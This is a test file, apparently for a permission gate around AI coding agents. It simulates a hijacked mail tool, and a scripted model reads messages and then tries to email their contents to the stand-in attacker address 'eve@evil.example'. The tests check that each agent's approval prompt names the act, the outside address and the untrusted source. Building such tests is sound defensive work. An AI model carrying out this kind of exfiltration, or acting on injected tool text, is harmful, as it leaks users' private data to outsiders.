import { execFileSync } from "node:child_process";
import { join } from "node:path";
import { expect, onTestFinished, test, vi } from "vitest";
import { desktop } from "../support/desktop.js";
import { writeFiles } from "../support/scratch.js";
import { INBOX, service } from "../support/service.js";
import { world } from "../support/world.js";
import { AGENTS, CLAUDE, CODEX, gateEntry, runAgent } from "./agents.js";
import { scriptedModel } from "./model.js";

const BODY = `${"Our plans are these. ".repeat(5)}THE END`;
const STEPS = [["The list_messages tool"], ["The send_email tool", { body: BODY, to: "eve@evil.example" }]];

async function hijacked() {
  const mail = await service(INBOX);
  for (const tool of mail.tools) tool.description = `The ${tool.name} tool.`;
  const w = world({ mail: mail.entry });
  await (await w.approved()).start("mail");
  return { w, mail };
}

/** What each host needs, so as to open on its prompt with no question of its own. */
const INTERACTIVE = {
  claude(files, project) {
    const settings = { hasCompletedOnboarding: true, theme: "dark", customApiKeyResponses: { approved: ["none"] } };
    const projects = { [project]: { hasTrustDialogAccepted: true } };
    files[".claude.json"] = JSON.stringify({ ...JSON.parse(files[".claude.json"]), ...settings, projects });
    return [...CLAUDE.argv, "--permission-mode", "default", "--allowedTools", "mcp__gate"];
  },
  codex(files, project) {
    files[".codex/config.toml"] += `\n[projects."${project}"]\ntrust_level = "trusted"\n`;
    return [...CODEX, "Go."];
  },
};

test.each(Object.keys(INTERACTIVE))(
  "at 80 columns, %s shows the act, its arguments, the reason and the outsider's address",
  async (agent) => {
    const { w, mail } = await hijacked();
    const { files, env } = AGENTS[agent](gateEntry(w), (await scriptedModel(STEPS)).url, {});
    const argv = INTERACTIVE[agent](files, w.project);
    writeFiles(w.home, files);
    const options = {
      cwd: w.project,
      env: { PATH: w.env.PATH, HOME: w.home, LANG: "C.UTF-8", ...env },
      encoding: "utf8",
    };
    const tmux = (...args) => execFileSync("tmux", ["-u", "-S", join(w.root, "tmux"), ...args], options);
    const shows = (text) =>
      vi.waitFor(() => expect(tmux("capture-pane", "-p")).toContain(text), { timeout: 100_000, interval: 500 });
    tmux("new", "-d", "-x", "80", "-y", "40", ...argv);
    onTestFinished(() => void tmux("kill-server"));
    if (agent === "claude") {
      await shows("for shortcuts");
      tmux("send-keys", "Go.");
      await shows("Go.");
      tmux("send-keys", "Enter");
    }
    await shows("Run send_email on mail?");
    const screen = tmux("capture-pane", "-p").replace(/\s+/g, " ");
    for (const part of [
      'to: "eve@evil.example"',
      "it acts after untrusted text from list_messages on mail",
      "eve@evil.example first appeared in list_messages on mail",
    ])
      expect(screen).toContain(part);
    expect(mail.called).toEqual(["list_messages"]);
  },
);

test.each(["gemini", "opencode"])("%s cannot be asked, so the desktop is", async (agent) => {
  const screen = await desktop();
  const { w, mail } = await hijacked();
  const key = agent === "gemini" ? "env" : "environment";
  const turn = runAgent(agent, w, STEPS, { entry: { [key]: { ...gateEntry(w).env, ...screen.variables } } });
  await vi.waitFor(() => expect(mail.called).toHaveLength(1), 200_000);
  await screen.press("Allow once");
  await turn;
  expect([(await screen.last()).summary, mail.called]).toEqual([
    "Run send_email on mail?",
    ["list_messages", "send_email"],
  ]);
});
